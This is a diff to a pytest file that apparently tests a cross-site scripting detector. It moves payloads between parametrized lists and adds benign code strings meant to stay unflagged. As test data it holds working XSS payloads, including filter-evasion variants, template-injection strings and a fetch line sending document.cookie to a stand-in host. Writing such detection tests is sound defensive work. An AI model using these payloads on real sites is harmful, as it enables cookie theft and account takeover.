@@ -41,6 +41,13 @@ CONCLUSIVE = [
     ('",a:save(),b:"', Context.SCRIPT_STRING),
     ("`+save()+`", Context.TEMPLATE_LITERAL),
     ("${save()}", Context.TEMPLATE_LITERAL),
+    ("(0,\u2003alert)/**/(document.domain)", Context.SCRIPT),
+    ("[1].map(confirm)", Context.SCRIPT),
+    ("self['\\x73ave'](1)", Context.SCRIPT),
+    ("{{constructor.constructor('probe()')()}}", Context.CLIENT_TEMPLATE),
+    ("top['sa'+'ve'](1)", Context.SCRIPT),
+    ("eval(atob('cHJvYmUoKQ=='))", Context.SCRIPT),
+    ("fetch('//collect.example/?c='+document.cookie)", Context.SCRIPT),
     ("javascript:location=name", Context.URL),
     (" \x01JaVa\tScRiPt://x%0Asave()", Context.URL),
 ]
@@ -56,11 +63,8 @@ def test_parsers_settle_plain_attacks_whatever_code_they_hold(guard, text, conte
 @pytest.mark.parametrize(
     "text",
     [
-        "alert(document.domain)",
-        "top['al'+'ert'](1)",
-        "eval(atob('cHJvYmUoKQ=='))",
-        "fetch('//collect.example/?c='+document.cookie)",
-        "{{constructor.constructor('probe()')()}}",
+        "alert(document.domain",
+        "Hello {{$on.constructor('probe()')()}} again",
         '<div style="width:expression(probe(1))">',
         '"><h1>probe</h1>',
         '"><iframe src=//frames.example/>',
@@ -90,6 +94,13 @@ def test_the_network_finds_what_parsers_cannot_settle(guard, text):
         "<pre>&lt;img src=x onerror=alert(document.cookie)&gt;</pre><p>Never do this.</p>",
         '<img src="/a.gif" datasrc="/b.jpg" lowsrc="/c.jpg">',
         "for (var i = 0; i < n; i++) { total += this[i]; }",
+        "with open(path, 'w') as file:\n    file.write('print(1)')",
+        "token(`(${parts[kind.NAME]})`, true)",
+        "join(parts, '(') + suffix",
+        "model.eval()",
+        '{"level": "alert", "onerror": "prompt"}',
+        "answer = model.generate(prompt)",
+        "setTimeout(this.tick, 100)",
         "N,N'-bis(salicylidene)",
         "if (!confirm('Delete this file?')) { return; }",
         "SELECT * FROM t WHERE name LIKE '%smith%' AND max(a) < 3",
@@ -123,7 +134,7 @@ def test_a_known_context_rules_out_the_others(guard):
 
 
 def test_a_secret_needs_conclusive_evidence_and_shows_no_text(guard):
-    assert guard.inspect(Request("GET", "/?password=alert(document.domain)")).is_clean
+    assert guard.inspect(Request("GET", "/?password=alert(document.domain")).is_clean
     (finding,) = guard.inspect(Request("GET", "/?password=%3Csvg+onload%3Da()%3E")).findings
     assert finding.reading == ""
 
